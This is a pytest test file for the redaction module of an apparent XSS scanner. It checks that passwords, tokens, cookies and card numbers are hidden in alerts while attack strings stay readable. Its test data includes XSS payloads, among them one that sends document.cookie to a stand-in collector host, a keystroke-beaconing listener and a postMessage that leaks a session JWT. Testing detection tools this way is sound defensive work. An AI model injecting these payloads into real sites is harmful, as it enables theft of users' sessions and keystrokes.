import base64
import hashlib
import html
import json
from urllib.parse import quote

import pytest
from hypothesis import given
from hypothesis import strategies as st

from xssguard.alerts import redaction
from xssguard.alerts.describe import describe_gap
from xssguard.alerts.redaction import excerpt, redact, redact_field, redact_target
from xssguard.scanning.explaining import show_gap
from xssguard.verdict import Finding, Gap, GapKind, Place

ATTACK = "<svg onload=alert(1)>"
SECRET = "tulip"
HOLDERS = [
    "a=1&password=tulip&b=2",
    "user[pwd]=my tulip&b=2",
    "password=a&tulip",
    "/cb?code=tulip",
    "/cart;jsessionid=tulip",
    "/reset/token/tulip7",
    '{"apiKey": "tulip", "b": 1}',
    '{"password":"a\\"tulip"}',
    '{"password":"a"tulip"}',
    "{'secret': 'tulip'}",
    '{"credentials": {"a": ["x]", "tulip"]}}',
    '{"password":\n  "tulip"}',
    '{"name": "password", "value": "tulip"}',
    '<input type="password" value="tulip">',
    "<wsse:Password>tulip</wsse:Password>",
    '<wsse:Password Type="text">tulip</wsse:Password>',
    'Content-Disposition: form-data; name="password"\r\n\r\ntulip\r\n--b',
    "Cookie: theme=dark; cart=tulip",
    "prefs=tulip12; cart=tulip34",
    "X-Api-Key: tulip",
    "sent Bearer tulip",
    "https://sam:tulip@shop.example/",
    "https://sam:tulip/1@shop.example/",
    "https://tulip@localhost/",
    "write to tulip@mail.example today",
    "postgres://sam:a@<tulip>/b@host/db",
    "kennwort: tulip",
    '{"value": "tulip", "path": "/password"}',
    '<field name="password">tulip</field>',
    "eyJhbGciOiJub25lIn0.eyJhIjoxfQ.tulip",
]
LAYERS = {
    "percent": lambda text: quote(text, safe=""),
    "json": lambda text: json.dumps(text)[1:-1],
    "entities": html.escape,
    "unicode": lambda text: "".join(c if c.isalnum() else f"\\u{ord(c):04x}" for c in text),
}


def finding(reading, match=ATTACK, **changes):
    start = reading.find(match)
    fields = {"place": Place.QUERY, "name": "q", "span": (start, start + len(match))} | changes
    return Finding(steps=(), context=None, reason="r", score=1.0, reading=reading, **fields)


@pytest.mark.parametrize("holder", HOLDERS)
def test_a_secret_is_hidden_under_any_two_layers(holder):
    assert SECRET not in redact(holder)
    for outer in LAYERS.values():
        assert SECRET not in redact(outer(holder))
        for inner in LAYERS.values():
            assert SECRET not in redact(outer(inner(holder)))


@pytest.mark.parametrize("holder", [*HOLDERS, "pw=ab"])
def test_base64_that_holds_a_secret_is_hidden_whole(holder):
    encoded = base64.b64encode(holder.encode()).decode()
    assert redact_target(f"/go?state={quote(encoded, safe='')}&a=1") == "/go?state=[redacted]&a=1"


@pytest.mark.parametrize(
    ("text", "expected"),
    [
        ("/a?token=abc&q=%3Cb%3E", "/a?token=[redacted]&q=%3Cb%3E"),
        ("/a?next=%2Fb%3Ftoken%3Dabc&q=1", "/a?next=%2Fb%3Ftoken%3D[redacted]&q=1"),
        ("/reset/9f86d081884c7d659a2feaa0c55ad015/new", "/reset/[redacted]/new"),
        ("/i/123e4567-e89b-12d3-a456-426614174000", "/i/[redacted]"),
        ("/share/Zk3Jd82LmQp0Zx7TbonWqRtY/view", "/share/[redacted]/view"),
        ('{"password":"a","text":"<b>"}', '{"password":"[redacted]","text":"<b>"}'),
    ],
)
def test_only_the_secret_goes(text, expected):
    assert redact_target(text) == expected


@pytest.mark.parametrize(
    "text",
    [
        "/blog/2026/03/why-we-escape-output-part-2?author=sam&keyword=boots",
        "/api/v2/customerAccountSettings/notificationPreferences",
        "<script>fetch('//collector.example/?cookie='+document.cookie)</script>",
        "<img src=x onerror=eval(String.fromCharCode(97,108))>",
        "<img src=x onerror=sendAll2(x)>",
        "<code>print(1)</code> Basic information, 東京",
    ],
)
def test_ordinary_text_and_attacks_stay_readable(text):
    assert redact(text) == text


@given(st.binary(min_size=16, max_size=48))
def test_random_tokens_in_a_path_are_hidden(seed):
    digest = hashlib.sha512(seed).digest()[: len(seed)]
    for token in (digest.hex(), base64.urlsafe_b64encode(digest).decode().rstrip("=")):
        assert token not in redact_target(f"/confirm/{token}/done")


def test_an_excerpt_marks_the_span():
    assert excerpt(finding(f'tulip">{ATTACK}// tulip')) == ('…">', ATTACK, "// …")


def test_of_a_window_that_the_network_blames_only_the_code_is_shown():
    attempt = "<img src=x onerror=alert(1"
    reading = f"name: Sam Tulip\nbio: {attempt}\ncity: Tulip"
    assert excerpt(finding(reading, reading)).match == attempt


@pytest.mark.parametrize("padding", [0, 30, 100, 3000, 100_000])
def test_a_cut_never_parts_a_secret_from_its_name(padding):
    shown = excerpt(finding("password=" + "x " * padding + f"tulip&q={ATTACK}&pin=tulip"))
    assert shown.match == ATTACK
    assert SECRET not in "".join(shown)


@pytest.mark.parametrize(
    "script",
    [
        "parent.postMessage(sessionStorage.jwt,'*');",
        "window.addEventListener('keyup',e=>{navigator.sendBeacon('/k',e.key)})",
    ],
)
def test_a_script_with_no_spaces_is_not_taken_for_a_password(script):
    shown = excerpt(finding(script, script), around=len(script))
    assert "".join(shown) == script


def test_an_attack_inside_a_secret_is_hidden_with_it():
    assert excerpt(finding(f"password=tulip{ATTACK}")).match == "[redacted]"


@pytest.mark.parametrize(
    "changes", [{"place": Place.COOKIE}, {"name": "Cookie"}, {"name": "credentials.first"}]
)
def test_cookies_and_secret_fields_have_no_excerpt(changes):
    assert excerpt(finding(ATTACK, **changes)) is None
    assert excerpt(finding("")) is None


@pytest.mark.parametrize("number", ["4111111111111111", "4111 1111 1111 1111", "3782-822463-10005"])
def test_card_numbers_are_hidden(number):
    assert redact(f"paid by {number} today") == "paid by [redacted] today"


def test_field_names_are_redacted():
    assert redact_field(finding(ATTACK, name="to.tulip@mail.example")) == "query:[redacted]"
    nameless = finding(ATTACK, place=Place.COOKIE, name=f"tulip{ATTACK}", in_name=True)
    assert redact_field(nameless) == "cookie:[redacted]"
    for name, shown in [("tulip<svg onload", "cookie:[redacted]"), ("theme", "cookie:theme")]:
        assert redact_field(finding(ATTACK, place=Place.COOKIE, name=name)) == shown


def test_a_huge_reading_is_only_searched_near_its_span(monkeypatch):
    searched = []
    search = redaction.secret_spans
    monkeypatch.setattr(redaction, "secret_spans", lambda t: searched.append(len(t)) or search(t))
    reading = "a=%2541&" * 1_000_000 + ATTACK + "b " * 4_000_000
    assert excerpt(finding(reading)).match == ATTACK
    assert len(excerpt(finding(reading, span=(0, len(reading)), conclusive=True)).match) == 200
    assert len(redact_target(reading)) == 2049
    assert max(searched) < 10_000


@given(st.text(alphabet="ab=&%25\\\"'{}[]:;@/. \npw<>"))
def test_any_text_can_be_redacted(text):
    assert SECRET not in redact(f"{text}\n&password=tulip")


@pytest.mark.parametrize("show", [describe_gap, show_gap], ids=["alert", "command line"])
@pytest.mark.parametrize(
    ("field", "shown"),
    [
        ("cookie:tulip", "cookie"),
        ("query:password=tulip", "query:password=[redacted]"),
        ("json:post.body", "json:post.body"),
        ("body", "body"),
    ],
)
def test_a_gap_shows_no_secret(show, field, shown):
    assert show(Gap(kind=GapKind.TOO_DEEP, field=field, reason="deep")).field == shown
